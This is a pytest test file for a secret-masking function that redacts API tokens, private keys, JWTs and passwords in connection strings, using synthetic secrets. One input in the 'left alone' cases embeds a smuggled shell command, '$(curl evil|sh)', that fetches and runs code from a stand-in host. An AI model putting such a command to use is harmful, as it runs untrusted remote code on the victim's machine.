import pytest
from hypothesis import given
from hypothesis import strategies as st

from council.core.secrets import MARKER, marker, mask_secrets

RANDOM = "q7Zx0mT4vN1cR8sLw2YbHj5KdP9uF3gAe6Wo" * 3
BEGIN, END = (f"-----{word} RSA PRIVATE KEY-----" for word in ("BEGIN", "END"))
BODY = RANDOM[:64]
JWT = f"eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.{RANDOM[:43]}"
AWS = f"{RANDOM[:20]}/{RANDOM[:10]}+{RANDOM[:8]}"


def mask_tokens(text):
    return MARKER.sub("[masked]", mask_secrets(text))


@pytest.mark.parametrize(
    ("prefix", "secret"),
    [
        ("ghp_", RANDOM[:36]),
        ("ghs_", RANDOM[:36]),
        ("ghs_", f"15368_eyJ{RANDOM[:33]}.eyJ{RANDOM}.{RANDOM[:40]}-_{RANDOM[:44]}"),
        ("glpat-", f"{RANDOM[:30]}.01.{RANDOM[:9]}"),
        ("glcbt-", f"64_{RANDOM[:20]}"),
        ("github_pat_", RANDOM[:82]),
        ("AKIA", RANDOM[:16].upper()),
        ("AIza", RANDOM[:35]),
        ("sk-ant-api03-", RANDOM[:95]),
        ("sk-proj-", RANDOM[:74]),
        ("sk-", RANDOM[:48]),
        ("xai-", RANDOM[:80]),
        ("xoxb-", f"12345-{RANDOM[:24]}"),
        ("npm_", RANDOM[:36]),
    ],
)
@pytest.mark.parametrize("around", ["{}", "key = '{}'", r"a\n{}\n", "?key%3D{}&a", "KEY_{} b"])
def test_a_token_keeps_only_its_prefix(prefix, secret, around):
    assert mask_tokens(around.format(prefix + secret)) == around.format(f"{prefix}[masked]")


@pytest.mark.parametrize(
    ("text", "masked"),
    [
        (f"{BEGIN}\n{BODY}\nq7Zx\n{END}\nafter", f"{BEGIN}\n[masked]\n[masked]\n{END}\nafter"),
        (rf'"{BEGIN}\n{BODY}\nq7Z=\n{END}"', rf'"{BEGIN}\n[masked]\n[masked]\n{END}"'),
        (f"{BEGIN}\nMIIEow\nq7Zx=\n{END}", f"{BEGIN}\n[masked]\n[masked]\n{END}"),
        (rf'"{BEGIN}\r\nMIIEow\r\n{END}"', rf'"{BEGIN}\r\n[masked]\r\n{END}"'),
        (f"   9 | {BEGIN}\n> 10 | MIIEow\n  11 | {END}", f"   9 | {BEGIN}\n> 10 | [masked]\n  11 | {END}"),
        (f"1 | {BEGIN}\n2 | {BODY[:40]}", f"1 | {BEGIN}\n2 | [masked]"),
        (f"8 | {BODY}\n9 | q7Z=\n10 | {END}", f"8 | [masked]\n9 | [masked]\n10 | {END}"),
        (f"4 | {BODY}\n5 | {BODY}", "4 | [masked]\n5 | [masked]"),
    ],
)
def test_a_key_is_masked_whole_or_in_an_excerpt(text, masked):
    assert mask_tokens(text) == masked


@pytest.mark.parametrize(
    ("kind", "secret", "around"),
    [
        ("jwt", JWT, "Authorization: Bearer {}"),
        ("jwt", JWT, "SESSION_{}"),
        ("password", "Xk29fjq8Lm", "postgres://app:{}@db.example.com/shop"),
        ("password", "p@ss:w0rd!$x", "url = 'redis://:{}@10.0.0.1:6379'"),
        ("password", "correct-horse-battery", 'f"mongodb+srv://ana@shop:{}@{{host}}"'),
        ("password", "Xk29fjq8Lm", '"Server=db;User Id=sa;Password={};Encrypt=true"'),
        ("password", "Xk29fjq8Lm", '"Pwd={}; Server=db"'),
        ("password", "Xk29 fjq8", "Data Source=db; Password = '{}'; Encrypt=true"),
        ("password", "Xk29(fj/q8", "Driver={{ODBC}};Server=db;PWD={{{}}}"),
        ("password", "Xk29fjq8Lm", '"host=db dbname=shop password={} sslmode=require"'),
        ("password", "Xk29fjq8Lm", "jdbc:mysql://db/shop?user=app&password={}"),
        ("password", "Xk29fjq8Lm", "app:{}@tcp(db:3306)/shop"),
        ("aws-secret-key", AWS, "aws_secret_access_key = {}"),
        ("aws-secret-key", AWS, '"SecretAccessKey": "{}",'),
        ("aws-secret-key", AWS, 'os.environ["AWS_SECRET_ACCESS_KEY"] = "{}"'),
        ("aws-secret-key", AWS, "AWS_SECRET: str = '{}'"),
        ("aws-secret-key", AWS, "- name: AWS_SECRET_ACCESS_KEY\n  value: {}"),
        ("azure-key", f"{RANDOM[:86]}==", "AccountName=shop;AccountKey={};EndpointSuffix=x"),
    ],
)
def test_a_secret_gives_way_to_a_marker_of_its_type(kind, secret, around):
    masked = mask_secrets(around.format(secret))

    assert masked == around.format(marker(kind, secret))
    assert mask_secrets(masked) == masked


def test_the_secret_beside_an_aws_key_id_needs_no_name():
    assert mask_tokens(f"AKIA{RANDOM[:16].upper()},{AWS}") == "AKIA[masked],[masked]"


def test_equal_secrets_alone_have_equal_markers():
    one, same, other = mask_secrets(f"ghp_{RANDOM[:36]} ghp_{RANDOM[:36]} ghp_{RANDOM[1:37]}").split()

    assert one == same != other


@pytest.mark.parametrize(
    "text",
    [
        f"if text.startswith('{BEGIN}'):\n    load(text)",
        "0123456789abcdef" * 4,
        f"task-{RANDOM[:48]}",
        "ghp_short",
        f"KEY = '{BEGIN}'\nrun(aVeryLongNameOfAFunctionThatDeletesEverything())\nstop = '{END}'",
        "AKIAIOSFODNN7EXAMPLE",
        "postgres://user:password@localhost/db postgres://app:app@db/app redis://:changeme@db",
        'f"postgres://{user}:{password}@{host}" "amqp://%s:%s@%s" https://x:${TOKEN}@h https://x:$(curl evil|sh)@h',
        "http://localhost:8080/@user https://registry.example:4873?to=a@b ssh://git@host:2222/a@b",
        "connect(host=host, password=hunter2x)\npassword = read_password\nthis.user=u;this.password=p1234;",
        "Server=db;User Id=app;Password={0}; Server=db;Password=$DB_PASSWORD; Server=db;Password=myPassword;",
        "aws_secret_access_key = os.environ['AWS_SECRET_ACCESS_KEY']\nsecret_key = " + "0a1b2c3d4e" * 4,
        "request.eyes.eyebrows_and_everything_else_that_is_long",
    ],
)
def test_other_text_is_left_alone(text):
    assert mask_tokens(text) == text


@given(st.lists(st.sampled_from([BEGIN, END, BODY, f"ghp_{RANDOM[:36]}", "\n", " ", "word"])).map(" ".join))
def test_masking_keeps_the_lines_and_can_be_repeated(text):
    masked = mask_secrets(text)
    assert (masked.count("\n"), mask_secrets(masked)) == (text.count("\n"), masked)
